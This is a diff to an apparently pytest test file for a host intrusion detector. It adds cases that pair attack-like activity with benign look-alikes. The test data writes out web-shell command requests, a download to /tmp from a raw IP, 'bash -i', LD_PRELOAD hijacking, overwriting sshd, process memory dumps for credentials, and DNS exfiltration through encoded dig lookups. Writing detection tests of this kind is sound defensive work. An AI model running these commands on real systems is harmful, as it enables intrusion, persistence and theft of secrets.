@@ -157,6 +157,22 @@ def asks(*urls, status=200):
 COMMANDS = [f"/a/b.php?cmd={command}" for command in ("id", "uname+-a", "cat%20/etc/hosts", "ls+/")]
 
 
+def explores(*commands):
+    return lambda m: [m.request(command) for command in commands]
+
+
+def redirects_job(peer):
+    def scene(m):
+        settings = m.file("/etc/report.conf")
+        for address in (ADMIN, peer):
+            curl = m.run(m.job("report"), "curl -K /etc/report.conf")
+            m.read(curl, settings)
+            m.call(curl, address)
+            m.write(m.run(m.login("192.0.2.99"), "vim"), settings)
+
+    return scene
+
+
 def persists(path):
     """By hand it counts, and as a package's own file it does not."""
     return then(sudo(f"tee {path}"), "write", path), then(sudo("dpkg -i x.deb"), "write", path)
@@ -175,6 +191,21 @@ CASES = {
     "download-from-address": (
         typed("wget http://203.0.113.66/a -O /tmp/a"),
         typed("wget http://x.example/a -O /tmp/a"),
+    ),
+    "server-explored-by-hand": (
+        explores("pwd", "ls -l", "uname -a", "cat a"),
+        explores("ls a", "ls b", "ls c", "ls d"),
+    ),
+    "forced-interactive-shell": (typed("bash -i"), typed("bash")),
+    "library-preloaded": (typed("sudo LD_PRELOAD=/tmp/x.so find"), typed("env LD_PRELOAD=/usr/lib/libjemalloc.so a")),
+    "server-made-executable": (served("chmod +x a"), served("chmod 644 a")),
+    "job-redirected": (redirects_job(INTRUDER), redirects_job(ADMIN)),
+    "shell-copied": (typed("cp /bin/bash /tmp/b"), typed("cp /bin/bash /srv/jail/bin/")),
+    "system-program-changed": persists("/usr/sbin/sshd"),
+    "credentials-captured": (sudo("gcore 812"), sudo("tcpdump -i eth0")),
+    "data-in-name-lookups": (
+        typed(*(f"dig {number:040x}.x.example" for number in range(12))),
+        typed(*(f"dig web{number}.example" for number in range(12))),
     ),
     "login-after-failures": (guessed(9, INTRUDER), guessed(9, ADMIN)),
     "password-guessing": (guessed(25, INTRUDER), guessed(3, INTRUDER)),
@@ -322,6 +353,31 @@ def test_copies_that_replace_their_originals_count_as_renames(store, suffix, fir
 
 def test_the_same_act_is_graver_on_behalf_of_a_server(store):
     assert found(store, then(served("tee x"), "write", "/etc/cron.d/x"))["persistence-scheduled-job"] == "high"
+
+
+def editor_with_a_terminal(m):
+    editor = m.run(m.login(), "/home/ann/.vscode-server/node server.js")
+    m.arrive(editor, "127.0.0.1", 40000)
+    m.run(m.run(editor, "bash --init-file x"), "id")
+
+
+def another_login_server(m):
+    gateway = m.run(m.init, "/usr/local/bin/teleport")
+    m.arrive(gateway, ADMIN, 3022)
+    m.run(m.run(gateway, "bash", uid=1000, euid=1000, login_uid=1000, session=7), "id")
+
+
+@pytest.mark.parametrize(
+    "scene",
+    [
+        editor_with_a_terminal,
+        another_login_server,
+        then(sudo("cp a b"), "write", "/backup/etc/passwd"),
+        then(sudo("rm b"), "unlink", "/backup/var/log/auth.log"),
+    ],
+)
+def test_work_that_resembles_an_intrusion_matches_nothing(store, scene):
+    assert found(store, scene) == {}
 
 
 def test_a_parent_that_gives_up_root_later_has_not_given_its_child_anything(store):
